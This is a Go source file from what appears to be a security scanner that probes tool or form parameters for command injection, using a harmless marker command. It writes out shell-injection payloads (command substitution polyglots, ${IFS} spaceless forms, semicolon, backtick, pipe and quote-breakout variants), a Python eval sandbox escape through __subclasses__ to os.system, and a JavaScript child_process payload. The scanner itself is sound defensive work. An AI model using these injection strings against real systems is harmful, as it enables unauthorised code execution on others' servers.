package probe

import (
	"path"
	"strings"

	"belljar/internal/base/lazy"
	"belljar/internal/evidence"
	"belljar/internal/evidence/landmark"
)

// markerCommand is the command that a payload tries to have run.
const markerCommand = landmark.Marker + " TOKEN"

func command(route evidence.Route, template string, p *param, b base) payload {
	return payload{attack: evidence.AttackCommand, route: route, value: fill(template, p, b)}
}

const substitution = "command substitution"

// polyglot runs the marker unquoted, and within double or single quotes.
const polyglot = "VALUE$(" + markerCommand + ")'$(" + markerCommand + ")'"

// spaceless runs the marker where spaces are refused.
const spaceless = "$(" + landmark.Marker + "${IFS}TOKEN)"

// commandPayloads go to every text, since a shell may lie behind checks that no earlier call passed.
func commandPayloads(f *form, p *param, b base) []payload {
	if !p.isText() {
		return nil
	}
	all := []payload{command(substitution, polyglot, p, b)}
	// A check of the extension looks at the end, and a URL parser escapes all but the query.
	if usual := text(b.values.of(p)); p.Takes == evidence.TakesFile && len(path.Ext(usual)) > 1 {
		all = append(all, command(substitution, polyglot+path.Ext(usual), p, b))
	} else if p.Takes == evidence.TakesURL && b.did&ranShell != 0 {
		all = append(all, command(substitution, "VALUE?"+spaceless, p, b))
	}
	evaluates, scripts := strings.Contains(b.text, p.Token) && evaluated().MatchString(b.text), b.did&ranScript != 0
	if (evaluates || scripts) && mentionsCode().MatchString(f.name+" "+f.description+" "+p.Description) {
		evaluates, scripts = false, false // it declares that it does
	}
	if p.Takes == evidence.TakesExpression || evaluates {
		all = append(all,
			command("Python's eval", inPython, p, b),
			command("Python's eval without its built-ins", inBarePython, p, b),
			command("JavaScript's eval", inJavaScript, p, b))
	}
	if scripts {
		for _, quote := range []string{`'`, `"`} {
			for _, code := range []string{"str(" + inPython + ")", inJavaScript} {
				all = append(all, command("a closing quote in a script", quote+"+"+code+"+"+quote, p, b))
			}
		}
	}
	for i := range all {
		all[i].leads = true // an eval leaves no trace by which to spare one
	}
	return all
}

// Expressions that run the marker.
const (
	inPython     = "__import__('os').system('" + markerCommand + "')"
	inBarePython = "[c for c in ().__class__.__base__.__subclasses__() if c.__name__=='_wrap_close'][0]" +
		".__init__.__globals__['system']('" + markerCommand + "')"
	inJavaScript = "import('child_process').then(c=>c.execSync('" + markerCommand + "')).catch(()=>0)"
)

// evaluated is what an interpreter says of a made-up word.
var evaluated = lazy.Regexp(`\bis not defined\b`)

// openPayloads ask for the marker outright. A tool that speaks of commands and obeys has power, not a flaw.
func openPayloads(f *form, p *param, b base) []payload {
	if !p.isText() || !f.declared.Has(evidence.CapExec) && !speaksOfCommands().MatchString(f.name+" "+f.description) {
		return nil
	}
	return []payload{command(evidence.RouteCommand, markerCommand+" "+landmark.Openly, p, b)}
}

var speaksOfCommands = lazy.Regexp(`(?i)(?:\b|_)(?:commands?|terminal|shell|bash)(?:\b|_)`)

// shellPayloads get round partial filters, where a shell was seen.
func shellPayloads(f *form, p *param, b base) (all []payload) {
	if b.did&ranShell == 0 || p.isText() && !f.passed[p.Name] {
		return nil
	}
	if !p.isText() { // not every server checks types
		return []payload{command("text in place of another type", "1"+polyglot, p, base{values: values{p.Name: ""}})}
	}
	for _, row := range [][2]string{
		{"a semicolon", "VALUE; " + markerCommand + " #"},
		{"backticks", "VALUE`" + markerCommand + "`"},
		{substitution, spaceless + "'" + spaceless + "'VALUE"},
		{"a pipe", "VALUE|" + markerCommand},
		{"an ampersand", "VALUE&" + markerCommand},
		{"a line break", "VALUE\n" + markerCommand + "\n"},
		{"a closing single quote", "VALUE'; " + markerCommand + "; : '"},
		{"a closing double quote", `VALUE"; ` + markerCommand + `; : "`},
		{"an escaped quote", `VALUE\'; ` + markerCommand + ` #`},
		{"a program's name", markerCommand},
	} {
		all = append(all, command(evidence.Route(row[0]), row[1], p, b))
	}
	return all
}
